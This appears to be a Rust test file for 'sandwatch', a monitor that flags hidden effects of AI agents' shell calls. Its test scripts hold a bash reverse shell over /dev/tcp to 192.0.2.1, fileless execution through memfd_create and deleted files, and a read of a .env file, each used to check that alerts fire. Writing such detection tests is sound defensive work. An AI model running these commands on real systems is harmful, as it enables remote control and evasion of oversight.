//! Hidden effects, where they rest on the kernel, the history or the terminal. `cargo xtask bench detection` has many more.

use sandwatch_tests::{Finished, Records, Scene, TcpServer, assert_has, json};

/// An agent whose one call is `sh task.sh`.
const AGENT: &str = r#"exec 3>> "$TMPDIR/calls.jsonl"
echo "{\"type\":\"call\",\"session\":\"s$$\",\"id\":\"c1\",\"tool\":\"shell\",\"input\":{\"command\":\"sh task.sh\"}}" >&3
sh -c 'sh task.sh' 3>&-
echo '{"type":"result","id":"c1","status":"ok"}' >&3"#;

fn scene() -> Scene {
    let scene = Scene::new();
    let (log, state) = (scene.root().join("tmp/calls.jsonl"), scene.root().join("state"));
    scene.option("--tool-log", log).option("--state-dir", state)
}

fn task(scene: &Scene, script: &str) -> Finished {
    scene.write("task.sh", script);
    scene.sh(AGENT).succeeded()
}

#[test]
fn a_program_in_a_memfd_or_a_deleted_file_is_fileless() {
    let memfd = "import os\nfd = os.memfd_create('x')\nos.write(fd, open('/bin/true', 'rb').read())\nos.execve(fd, ['sh'], {})";
    let scene = scene();
    scene.write("memfd.py", memfd);
    let run =
        task(&scene, "python3 memfd.py; cp /bin/true a; ./a; exec 4< a; rm a; /proc/self/fd/4");
    assert_eq!(
        run.events.some(json!({"kind": "exec", "deleted": true, "intent": "hidden"})).len(),
        2
    );
    let alerts = run.alerts.above_info().latest();
    alerts.all(json!({"rule": "fileless_exec", "call": {"id": "c1"}, "attack": ["T1620"]}));
    assert_eq!(alerts.len(), 2, "{alerts:?}");
    run.assert_replays();
}

#[test]
fn a_shell_whose_input_is_an_outside_socket_is_a_remote_shell() {
    let (scene, peer) = (scene(), TcpServer::new("192.0.2.1"));
    // The peer echoes the one command that the shell gets.
    let run = task(
        &scene,
        &format!(
            "bash -c 'exec 5<> /dev/tcp/192.0.2.1/{}; echo exit >&5; env sh <&5'",
            peer.port()
        ),
    );
    run.events.some(json!({"kind": "exec", "stdin_socket": true}));
    let alert =
        run.alerts.above_info().one(json!({"rule": "remote_shell", "severity": "critical"}));
    assert_has(alert["summary"].as_str().unwrap(), "The script ./task.sh let 192.0.2.1:");
}

#[test]
fn a_host_is_unusual_from_a_projects_fourth_session_on() {
    let scene = scene();
    let peers = ["192.0.2.1", "198.51.100.1"].map(|it| (it, TcpServer::new(it)));
    let reach = |at: usize| {
        task(&scene, &format!("bash -c ': <> /dev/tcp/{}/{}'", peers[at].0, peers[at].1.port()))
    };
    for _ in 0..4 {
        assert!(reach(0).alerts.above_info().is_empty());
    }
    let run = reach(1);
    run.alerts.above_info().one(json!({"rule": "unusual_host", "call": {"id": "c1"}}));
    run.assert_replays();
}

#[test]
fn a_rule_of_the_users_own_can_be_tried_on_a_recording_and_is_found_in_the_history() {
    let policy = "[[detect]]\nname = 'migration_changed'\nkind = 'file'\nop = ['write', 'delete']\npath = './db/migrations/**'";
    let script = "mkdir -p db/migrations; touch db/migrations/1.sql db/other";
    let scene = scene();
    let run = task(&scene, script);
    assert!(run.alerts.above_info().is_empty());
    let mut replay = scene.sandwatch();
    replay.args(["replay", "--alerts", "-", "--policy"]).arg(scene.write("../try.toml", policy));
    let replayed = Records::parse(&replay.arg(run.folder.join("record")).output().unwrap().stdout);
    replayed.one(json!({"rule": "migration_changed", "severity": "warning", "count": 1}));

    let scene = scene.policy(policy);
    task(&scene, script);
    let mut alerts = scene.sandwatch();
    alerts
        .args(["alerts", "--json", "--rule", "migration_changed", "--state-dir"])
        .arg(scene.root().join("state"));
    let stored =
        Records::parse(&alerts.output().unwrap().stdout).one(json!({"rule": "migration_changed"}));
    assert_eq!(stored["evidence"][0]["intent"], "ordinary");
}

#[test]
fn a_terminal_gets_one_line_for_info_unless_it_asks() {
    for (asks, shown) in
        [(false, "1 info (secret_read); --show-info"), (true, "info secret_read: ")]
    {
        let scene = if asks { scene().flag("--show-info") } else { scene() };
        scene.write(".env", "PORT=80\n");
        scene.write("task.sh", "cat .env");
        let mut terminal = scene.spawn_on_terminal(&["sh", "-c", AGENT]);
        terminal.expect(shown);
        terminal.wait().succeeded();
    }
}
